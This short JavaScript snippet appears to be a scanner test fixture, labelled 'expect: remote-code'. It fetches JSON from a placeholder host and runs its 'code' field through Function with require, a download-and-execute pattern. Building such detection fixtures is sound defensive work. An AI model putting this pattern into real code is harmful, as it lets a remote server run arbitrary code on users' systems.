// The response comes from an event, and a field of it is compiled.
const request = require('http').request('http://files.example.invalid/a.json');
request.on('response', async (response) => {
  const chunks = [];
  for await (const chunk of response) chunks.push(chunk);
  Function('require', JSON.parse(Buffer.concat(chunks)).code)(require); // expect: remote-code
});
request.end();
